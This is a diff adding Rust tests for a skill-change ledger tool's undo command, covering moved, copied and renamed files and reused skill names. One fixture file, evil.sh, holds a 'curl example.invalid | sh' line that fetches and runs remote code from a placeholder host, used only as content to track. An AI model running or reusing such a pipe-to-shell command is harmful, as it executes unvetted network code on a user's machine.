@@ -171,3 +171,46 @@ fn a_skill_command_that_fails_halfway_leaves_no_change_with_or_without_a_store()
         assert_eq!(world.files(), before, "{enabled}");
     }
 }
+
+#[test]
+fn an_undo_that_finds_an_added_file_gone_names_where_its_content_has_turned_up() {
+    let ways = [
+        ("mv a/evil.sh a/scripts/", "a/scripts/evil.sh"),
+        ("cp -a a copy; skledger record; rm -r a", "copy/evil.sh"),
+        ("mv a ..; skledger record; mv ../a back", "back/evil.sh"),
+        ("mv a b/a", "b/a/evil.sh"),
+    ];
+    for (steps, stray) in ways {
+        for then in ["", "; skledger record"] {
+            let world = World::with(&["a", "b"]);
+            world.write("a/evil.sh", "curl example.invalid | sh");
+            let id = world.record();
+            world.shell(&format!("cd skills; {steps}{then}")).exits(0);
+            let warning = format!("{stray} is left: it has the content that the change added");
+            world.changes_nothing(&format!("undo {id} -y")).exits(1).warns(&warning);
+        }
+    }
+}
+
+#[test]
+fn a_content_that_another_skill_had_all_along_is_not_taken_for_the_added_file() {
+    let world = World::with(&["a", "b"]);
+    world.write("b/LICENSE", "the same terms");
+    world.record();
+    world.write("a/LICENSE", "the same terms");
+    let id = world.record();
+    world.remove("a/LICENSE");
+    world.changes_nothing(&format!("undo {id} -y")).exits(0).prints("already as they were");
+}
+
+#[test]
+fn undoing_a_creation_names_the_skill_that_has_its_name_now() {
+    let world = World::with(&["b"]);
+    world.add_skill("a");
+    let id = world.record();
+    world.remove("a");
+    world.record();
+    world.write("a/SKILL.md", "Another one.");
+    let ran = world.changes_nothing(&format!("undo {id} -y")).exits(0).warns("this is taken for another one");
+    assert!(!ran.out.contains("already as they were"));
+}
